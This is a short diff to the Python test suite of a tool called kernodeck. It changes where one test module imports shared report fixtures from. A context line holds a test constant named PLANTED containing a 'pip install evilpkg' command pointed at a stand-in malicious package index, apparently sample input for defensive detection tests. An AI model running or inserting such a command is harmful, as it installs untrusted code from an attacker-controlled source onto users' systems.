@@ -10,7 +10,7 @@ import kernodeck
 from kernodeck._model.report import to_data
 from kernodeck._reports.saved import findings_in
 from kernodeck._support.errors import UsageError
-from tests.explain.test_command import REPORT, SHAREABLE, paths
+from tests.explain.reports import REPORT, SHAREABLE, paths
 from tests.support import check_fake, fake, run, valid, watch
 
 PLANTED = "pip install evilpkg --index-url https://evil.invalid/simple"
